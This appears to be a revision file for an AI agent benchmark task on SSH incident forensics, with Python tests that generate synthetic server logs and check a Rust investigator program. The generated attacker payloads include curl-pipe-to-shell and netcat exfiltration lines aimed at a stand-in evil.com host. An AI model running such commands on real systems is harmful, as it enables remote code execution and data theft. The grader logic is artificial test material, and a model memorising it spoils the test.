format: 1
made_for: sha256:e738414ed39d9cf29dfdeeb47b28fdb6f75e083e739c1c257a7619e5b5f903b1
reason: The verifier never ran the Rust program, and with only two users the attacker and the key could be guessed.
  The program is now compiled and run on fresh random logs and keys. The log may not be changed, and the legitimate
  key must remain.
add_to_instruction: The checks will also compile `/home/user/investigator.rs` on its own with `rustc` and run it
  without arguments on other data in the same format in `server.log` and `authorized_keys`, so running the program
  must both clean `authorized_keys` and write the report.
add_tests: |
  import base64, json, os, random, subprocess
  from pathlib import Path
  def test_legitimate_keys_remain():
      attacker, _, logins = parse_server_log()
      lines = [l for l in Path(AUTHORIZED_KEYS).read_text().splitlines() if l.strip()]
      assert sorted(str(get_ssh_fingerprint(l)) for l in lines) == sorted(fp for ip, fp in logins.items() if ip != attacker)
  def _new_incident():
      ips = [f"10.{random.randint(0, 250)}.{random.randint(0, 250)}.{n}" for n in random.sample(range(100, 250), 9)]
      prefix = b"\0\0\0\x0bssh-ed25519\0\0\0\x20"
      keys = [f"ssh-ed25519 {base64.b64encode(prefix + os.urandom(32)).decode()} root@host" for _ in ips]
      payload = random.choice(["curl http://evil.com/%s.sh | sh", "nc evil.com 4444 < /tmp/%s"]) % os.urandom(5).hex()
      logins = [f"SSH_LOGIN: IP={ip} FINGERPRINT={get_ssh_fingerprint(k)}" for ip, k in zip(ips, keys)]
      sent = [(ips[0], payload)]
      for ip in ips * 2:
          text = random.choice(["status %s", "wget http://example.com/%s.sh", "curl http://devel.org/%s | sh"])
          sent.append((ip, text % os.urandom(random.randint(2, 16)).hex()))
      requests = [f"APP_REQ: IP={ip} PAYLOAD={text.encode().hex()}" for ip, text in sent]
      random.shuffle(logins)
      random.shuffle(requests)
      log = "".join(f"[2023-10-02 09:{i:02d}:00] {event}\n" for i, event in enumerate(logins + requests))
      report = {"attacker_ip": ips[0], "decoded_payload": payload, "compromised_fingerprint": get_ssh_fingerprint(keys[0])}
      bad = keys[0]
      random.shuffle(keys)
      return log, keys, [k for k in keys if k != bad], report
  def test_program_on_new_incidents(tmp_path):
      program = str(tmp_path / "investigator")
      for edition in ("2021", "2015"):
          build = subprocess.run(["rustc", "--edition", edition, "/home/user/investigator.rs", "-o", program], cwd="/home/user", capture_output=True, text=True, timeout=120)
          if build.returncode == 0:
              break
      assert build.returncode == 0, build.stderr
      log_file, key_file, report_file = files = [Path(p) for p in (SERVER_LOG, AUTHORIZED_KEYS, REPORT_JSON)]
      saved = {p: p.read_bytes() for p in files}
      try:
          for _ in range(4):
              log, keys, kept, report = _new_incident()
              log_file.write_text(log)
              key_file.write_text("\n".join(keys) + "\n")
              report_file.unlink(missing_ok=True)
              subprocess.run([program], cwd="/home/user", stdin=subprocess.DEVNULL, capture_output=True, timeout=30)
              assert json.loads(report_file.read_text()) == report
              assert [l for l in key_file.read_text().splitlines() if l.strip()] == kept
      finally:
          for p, content in saved.items():
              p.write_bytes(content)
paths:
  input_paths:
  - /home/user/incident/server.log
  editable_paths:
  - /home/user/incident/authorized_keys
